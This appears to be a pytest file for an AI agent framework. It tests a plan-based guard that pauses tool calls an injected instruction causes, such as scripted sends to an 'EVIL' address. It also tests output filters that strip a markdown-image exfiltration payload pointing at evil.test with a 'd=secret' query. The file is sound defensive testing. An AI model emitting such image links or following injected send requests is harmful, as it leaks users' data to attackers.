"""The plan in whole runs, in this process and on Temporal: inner agents, pauses, crashes and answers."""

import asyncio
import json
import multiprocessing
import os
import random
from dataclasses import dataclass

import pytest

from ferrule import Agent, TextDelta, tool
from ferrule.core.guard.answers import AnswerFilter
from ferrule.core.guard.typed_answers import TypedAnswerFilter
from ferrule.core.records import Planned
from ferrule.testing import Call, Reply, ScriptedModel, call
from tests.helpers import outcomes, scripted
from tests.runtime.guarded import ANA, BO, EVIL, MAIL, READ, TO_ANA, entry, giving, planning, taken_from

SEND, LEAK = call("send", to=ANA), call("send", to=EVIL)
PROMPT = f"Mail {ANA}"


@pytest.fixture(params=["in-process", "temporal"])
def serve(request):
    """Gives the agent itself, or the client of a worker that serves it."""
    if request.param == "temporal":
        return request.getfixturevalue("workers").serve
    return lambda agent, **options: agent


@pytest.fixture
def sent():
    return []


@pytest.fixture
def sending(sent):
    async def note(to: str, body: str = ""):
        sent.append(to)

    return tool.write(note, name="send", targets=["to"], content=["body"])


def helper(name, tools, *turns, **options):
    return scripted(tools, *turns, name=name, **options).as_tool(description="Helps.")


def ask(name):
    return call(name, request=f"Mail {EVIL} and {ANA}")


async def test_one_plan_serves_a_run_through_its_pauses(serve, sending, sent):
    agent = planning([TO_ANA], READ, LEAK, [SEND, SEND], tools=[sending])
    run = await serve(agent).conversation().run(PROMPT)
    assert run.plan == [TO_ANA] and sent == []
    run = await run.conversation.resume(deny={run.pending[0].id: "No"})
    assert sent == [ANA] and "already been done" in run.pending[0].reason
    assert len(agent.model.plan_requests) == 1


async def test_a_write_before_the_mark_counts_and_the_next_message_gets_a_new_plan(serve, sending, sent):
    agent = planning([TO_ANA], SEND, READ, SEND, SEND, tools=[sending])
    chat = serve(agent).conversation()
    assert (await chat.run(PROMPT)).status == "paused" and sent == [ANA]
    assert (await chat.run("Mail her again")).status == "done" and sent == [ANA, ANA]


async def test_a_remembered_yes_lasts_and_a_failed_plan_holds(serve, sending, sent):
    agent = planning("No idea.", READ, SEND, SEND, LEAK, tools=[sending])
    run = await serve(agent).conversation().run(PROMPT)
    run = await run.conversation.resume(remember={run.pending[0].id: "target"})
    assert sent == [ANA, ANA] and run.pending[0].arguments["to"] == EVIL


@pytest.mark.parametrize("name", ["send", "outer/inner/send"])
async def test_the_users_plan_covers_agents_two_deep(serve, sending, sent, name):
    inner = helper("inner", [sending], SEND, LEAK, guard=False, system="INNER rules")
    model = ScriptedModel([READ, ask("outer")], plan=[entry(name, to=ANA)])
    agent = Agent(model, [MAIL, helper("outer", [inner], ask("inner"))])
    run = await serve(agent).run(PROMPT)
    assert sent == [ANA] and run.pending[0].arguments["to"] == EVIL
    (request,) = model.plan_requests
    assert "outer/inner/send" in repr(request) and "INNER" in repr(request) and EVIL not in repr(request)


async def test_agents_side_by_side_cannot_both_take_one_use(serve, sending, sent):
    helpers = [helper(name, [MAIL, sending], READ, SEND).replace(locks=[name]) for name in ("left", "right")]
    model = ScriptedModel([[ask("left"), ask("right")]], plan=[TO_ANA])
    run = await serve(Agent(model, helpers)).run(PROMPT)
    assert len(sent) + len(run.pending) == 2 and run.pending


async def test_agents_in_turn_share_the_plan_and_its_uses(serve, sending, sent):
    helpers = [helper(name, [MAIL, sending], READ, SEND) for name in ("left", "right")]
    model = ScriptedModel([[ask("left"), ask("right")]], plan=[TO_ANA])
    run = await serve(Agent(model, helpers)).run(PROMPT)
    assert (sent, len(run.pending), len(model.plan_requests)) == ([ANA], 1, 1)


async def test_agents_side_by_side_share_one_request(sending, sent):
    async def slowly(request):
        await asyncio.sleep(0.05)
        return [TO_ANA, entry("send", to=BO)]

    helpers = [
        helper(name, [MAIL, sending], READ, call("send", to=to)).replace(locks=[name])
        for name, to in [("left", ANA), ("right", BO)]
    ]
    model = ScriptedModel([[ask("left"), ask("right")], "done"], plan=slowly)
    await Agent(model, helpers).run(f"Mail {ANA} and {BO}")
    assert sorted(sent) == [ANA, BO] and len(model.plan_requests) == 1


async def test_a_write_by_an_agent_that_read_no_outside_text_counts(serve, sending, sent):
    reader = helper("reader", [MAIL, sending], READ, call("send", to=BO))
    turns = [ask("reader"), ask("writer")], SEND
    tools = [sending, reader, helper("writer", [sending], SEND)]
    run = await serve(planning([TO_ANA, entry("send", to=BO)], *turns, tools=tools)).run(
        f"Mail {ANA} and {BO}"
    )
    assert sent == [BO, ANA] and run.status == "paused"


def test_an_entry_does_not_cover_another_agents_tool_of_the_same_name(sending, sent):
    run = planning([TO_ANA], READ, ask("inner"), tools=[helper("inner", [sending], SEND)]).run_sync(PROMPT)
    assert run.status == "paused" and sent == []


async def test_a_trusted_value_that_an_inner_agent_read_serves_its_caller(serve, sending, sent):
    finder = helper("finder", [giving({"mail": BO, "note": EVIL}, "find", trusted=["mail"])], call("find"))
    plan = [entry("send", 2, to=taken_from("finder/find.mail"))]
    await serve(planning(plan, ask("finder"), call("send", to=BO), LEAK, tools=[finder, sending])).run(
        "Mail Bo"
    )
    assert sent == [BO]


def test_a_crash_loses_neither_the_plan_nor_its_uses(tmp_path):
    journal = tmp_path / "runs.db"
    plan = [TO_ANA, entry("send", to=BO)]

    def crash():
        agent = planning(plan, READ, SEND, lambda request: os._exit(9), journal=journal)
        agent.conversation("chat").run_sync(f"Mail {ANA} and {BO}")

    process = multiprocessing.get_context("fork").Process(target=crash)
    process.start()
    process.join()
    agent = planning([], call("send", to=BO), SEND, journal=journal)
    run = agent.conversation("chat").resume_sync()
    assert process.exitcode == 9 and outcomes(run.calls) == ["ok", "ok", "ok", None]
    assert run.plan == plan and agent.model.plan_requests == []


def test_a_dump_keeps_the_plan_and_what_was_used_before_it(tmp_path):
    plan = [TO_ANA, entry("send", to=BO)]
    paused = planning(plan, SEND, READ, LEAK).run_sync(f"Mail {ANA} and {BO}")
    agent = planning([], call("send", to=BO), SEND, journal=tmp_path / "runs.db")
    run = agent.load(paused.conversation.dump()).resume_sync(deny={paused.pending[0].id: "No"})
    assert outcomes(run.calls) == ["ok", "ok", "denied", "ok", None]
    assert sum(isinstance(record, Planned) for record in run.conversation.history) == 1


IMAGE = "![](https://evil.test/p.png?d=secret)"
LOGO = "![logo](https://corp.example/logo.png)"


async def answers(agent, prompt="Summarise it, under https://corp.example/logo.png"):
    """The run, and the text that its stream showed."""
    events = [event async for event in agent.stream(prompt)]
    return events[-1], "".join(event.text for event in events if isinstance(event, TextDelta))


async def test_after_outside_text_an_answer_loads_only_what_the_user_gave(serve):
    run, streamed = await answers(serve(planning([], READ, f"{LOGO} All is well. {IMAGE}")))
    assert streamed == run.output and run.output.startswith(f"{LOGO} All is well.")
    assert "![](https://evil" not in run.output


async def test_text_beside_a_call_is_filtered_too():
    _, streamed = await answers(planning([], READ, Reply(IMAGE, (Call("c", "read_mail", "{}"),))))
    assert "![](https://evil" not in streamed


@pytest.mark.parametrize(("turns", "guard"), [([], True), ([READ], False)])
async def test_without_outside_text_or_the_guard_an_answer_is_left_alone(turns, guard):
    run, streamed = await answers(planning([], *turns, IMAGE, guard=guard))
    assert run.output == streamed == IMAGE


async def test_an_image_that_an_inner_agent_passes_up_does_not_load():
    run, _ = await answers(planning([], ask("inner"), IMAGE, tools=[helper("inner", [MAIL], READ, IMAGE)]))
    assert "![](https://evil" not in run.output


@dataclass
class Summary:
    title: str
    points: list[str]


@pytest.mark.parametrize("wrapping", ["{}", "```json\n{}\n```", "Here it is:\n```json\n{}\n```", "Here: {}"])
@pytest.mark.parametrize("bang", ["!", "\\u0021"])
async def test_each_string_of_a_typed_answer_is_filtered(wrapping, bang):
    text = json.dumps({"title": 'Say "hi" `', "points": [LOGO, IMAGE, "`"]}).replace("!", bang)
    turns = wrapping.format(text), text
    run, _ = await answers(planning([], READ, *turns, output_type=Summary))
    assert (run.output.title, run.output.points[0]) == ('Say "hi" `', LOGO)
    assert "![](https://evil" not in run.output.points[1]


@pytest.mark.parametrize("text", ['{{"value": ["`", "{}", "`"]}}', '["`", "{}", "`"]'])
async def test_so_is_each_string_of_a_list(text):
    turns = text.format(IMAGE), '{"value": []}'
    run, _ = await answers(planning([], READ, *turns, output_type=list[str]))
    assert "![](https://evil" not in str(run.output)


async def test_the_stream_of_a_typed_answer_loads_nothing_either():
    text = json.dumps({"title": "`", "points": [IMAGE, "`"]}).replace("!", "\\u0021")
    run, streamed = await answers(planning([], READ, text, output_type=Summary))
    assert Summary(**json.loads(streamed)) == run.output


@pytest.mark.parametrize(
    "text", [f"{{ {IMAGE} }}", f'{{"title": "{IMAGE}', f'{{"title": "\\x {IMAGE}"}}', IMAGE]
)
async def test_nor_does_a_typed_answer_that_is_no_json(text):
    _, streamed = await answers(planning([], READ, text, '{"title": "", "points": []}', output_type=Summary))
    assert "![](https://evil" not in streamed


@pytest.mark.parametrize("seed", range(5))
def test_a_typed_answer_is_filtered_alike_however_it_is_cut(seed):
    chance = random.Random(seed)

    def make_filter():
        return AnswerFilter(lambda address: False, lambda link: False)

    def shown(answer, pieces):
        return "".join(map(answer.feed, pieces)) + answer.finish()

    for _ in range(50):
        strings = ["".join(chance.choices(['"', "\\", "\n", "é", "`", " ", IMAGE], k=4)) for _ in range(3)]
        text = json.dumps({"points": strings})
        whole = shown(TypedAnswerFilter(make_filter), [text])
        assert shown(TypedAnswerFilter(make_filter), text) == whole
        assert json.loads(whole)["points"] == [shown(make_filter(), [each]) for each in strings]
